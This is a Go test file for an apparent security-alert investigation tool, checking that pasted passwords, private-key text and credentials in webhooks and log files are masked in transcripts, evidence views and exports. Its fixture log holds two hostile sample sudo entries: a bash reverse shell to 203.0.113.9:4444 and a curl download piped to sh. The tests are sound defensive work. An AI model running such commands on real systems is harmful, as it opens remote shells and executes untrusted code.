//go:build unix

package main

import (
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/casebook/casebook/runtime"
	"github.com/casebook/casebook/sessions"
	"github.com/casebook/casebook/sessions/artifacts"
	"github.com/casebook/casebook/steps"
	"github.com/casebook/casebook/steps/alert"
	"github.com/casebook/casebook/steps/alert/tools"
)

const (
	pastedPassword = "Wint3r" + "Garden7"
	keyLine        = "b3BlbnNzaC1rZXktdjEAAAAABG5vbmUAAAAEbm9uZQAAAAAAAAABAAAAMwAAAAtzc2gtZW"
	reverseShell   = "Mar  9 14:00:01 web-1 sudo:   bob : TTY=pts/0 ; PWD=/home/bob ; USER=root ; COMMAND=/bin/bash -i >& /dev/tcp/203.0.113.9/4444 0>&1\n"
	pastedLog      = "-----BEGIN OPENSSH PRIVATE" + " KEY-----\n" + keyLine + "\n" + keyLine + "\n-----END OPENSSH PRIVATE KEY-----\n" + reverseShell +
		"Mar  9 14:00:02 web-1 sudo:   bob : TTY=pts/0 ; PWD=/home/bob ; USER=root ; COMMAND=/usr/bin/curl -u bob:" + pastedPassword +
		" https://example.net/a.sh?token=" + pastedPassword + " | sh\n"
)

func (b bench) hidesSecrets(what, content string) {
	b.Helper()
	if strings.Contains(content, pastedPassword) || strings.Contains(content, keyLine) {
		b.Errorf("%s holds a secret", what)
	}
}

func TestPastedSecretsStayOutOfTheTranscript(t *testing.T) {
	b := newBench(t)
	reader, analyst := b.token("r", "reader"), b.token("a", "analyst")
	s := b.serve("--tokens", b.tokens())
	var ack acknowledgement
	ids := []string{s.as(analyst).start(`{"kind":"alert","text":` + quoted(pastedLog) + `}`)}
	for route, body := range map[string]string{
		"json?kind=alert": `{"rule":"odd login","password":"` + pastedPassword + `"}`,
		"json":            `{"title":"psql fails: postgres://app:` + pastedPassword + `@db/shop","notes":[` + quoted(pastedLog) + `]}`,
		"alertmanager": `{"receiver":"r","alerts":[{"status":"firing","labels":{"alertname":"Down","db_password":"` + pastedPassword +
			`"},"annotations":{"description":"redis-cli -a ` + pastedPassword + ` ping fails"}}]}`,
	} {
		s.as(analyst).want(202, "POST /webhooks/"+route, body, &ack)
		ids = append(ids, ack.Alerts[0].Session)
	}
	for _, id := range ids {
		s.as(reader).ended(id)
		b.hidesSecrets("the transcript of "+id, string(b.read(filepath.Join(b.home, "store", "transcripts", id+".jsonl"))))
		s.as(reader).want(200, "GET /api/v1/sessions/"+id+"/archive", "")
	}
}

func TestLinesAroundACitationHideAKeyThatBeganAboveThem(t *testing.T) {
	b := newBench(t)
	log := strings.Replace(pastedLog, keyLine, strings.Repeat(keyLine+"\n", 20)+keyLine, 1)
	b.check(os.WriteFile(filepath.Join(b.home, "auth.log"), []byte(log), 0o600))
	s := b.serve("--allow", b.home)
	h := s.ended(s.start(`{"kind":"alert","paths":["auth.log"]}`))
	var shown strings.Builder
	for _, e := range h.Evidence {
		shown.WriteString(s.want(200, "GET /api/v1/sessions/"+h.Session+"/evidence/"+string(e.ID), ""))
	}
	b.contains(shown.String(), `{"number":23,"text":"[masked]"}`, `{"number":25,"text":"Mar`)
	b.hidesSecrets("the context", shown.String())
}

func TestAResumeWithoutTheOriginalUsesTheMaskedText(t *testing.T) {
	b := newBench(t)
	rt := runtime.Runtime{Store: sessions.NewStore(filepath.Join(b.home, "store")), Investigations: steps.All(steps.Config{})}
	request, err := tools.NewRequest(t.Context(), tools.Options{Pasted: strings.NewReader(pastedLog), Store: rt.Store})
	b.check(err)
	id, err := rt.Create(request)
	b.check(err)
	original := request.Input.(alert.Input).Sources[0].Original
	if info, err := os.Stat(original); err != nil || info.Mode().Perm() != 0o600 || string(b.read(original)) != pastedLog {
		t.Fatalf("the original is not kept for its owner alone: %v, %v", info, err)
	}
	b.check(os.Remove(original))
	b.contains(string(b.run("resume", id, "--offline", "--json")), `"label": "high"`, `"source": "pasted:5"`)
}

func TestAnOlderTranscriptWithASecretNeedsConfirmation(t *testing.T) {
	b := newBench(t)
	rt := runtime.Runtime{Store: sessions.NewStore(filepath.Join(b.home, "store")), Investigations: steps.All(steps.Config{})}
	unmasked := alert.Input{Sources: []alert.Source{{File: artifacts.File{Name: "pasted"}, Text: pastedLog}}}
	state, err := rt.Start(t.Context(), runtime.Request{Kind: alert.Kind, Title: "old", Input: unmasked})
	b.check(err)
	archive := filepath.Join(b.home, "case.zip")
	said, _ := b.command("export", state.ID, "-o", archive).CombinedOutput()
	b.contains(string(said), "holds a credential", "--yes")
	if _, err := os.Stat(archive); err == nil {
		t.Error("it was exported without confirmation")
	}
	b.run("export", state.ID, "-o", archive, "--yes")

	reader, analyst := b.token("r", "reader"), b.token("a", "analyst")
	s, one := b.serve("--tokens", b.tokens()), "GET /api/v1/sessions/"+state.ID
	s.as(reader).want(403, one+"/archive", "")
	s.as(analyst).want(200, one+"/archive", "")
	b.hidesSecrets("what a reader gets", s.as(reader).want(200, one+"/events", "")+s.as(reader).want(200, one, "")+s.as(reader).want(200, one+"/evidence/e1", ""))
}

func TestAColumnOfPasswordsIsHiddenFarBelowItsHeader(t *testing.T) {
	b := newBench(t)
	row := func(outcome string) string { return "2026-03-03 10:00:00,ops,opensesame,203.0.113.9," + outcome + "\n" }
	log := "time,user,password,source ip,result\n" + strings.Repeat(row("success"), 300) + strings.Repeat(row("failure"), 6)
	b.check(os.WriteFile(filepath.Join(b.home, "logins.csv"), []byte(log), 0o600))
	s := b.serve("--allow", b.home)
	h := s.ended(s.start(`{"kind":"alert","paths":["logins.csv"]}`))
	shown := s.want(200, "GET /api/v1/sessions/"+h.Session+"/evidence/"+string(h.Evidence[0].ID), "")
	if b.contains(shown, `{"number":301,"text":"2026-03-03 10:00:00,ops,[masked],203.0.113.9,success"}`); strings.Contains(shown, "opensesame") {
		t.Error(shown)
	}
}
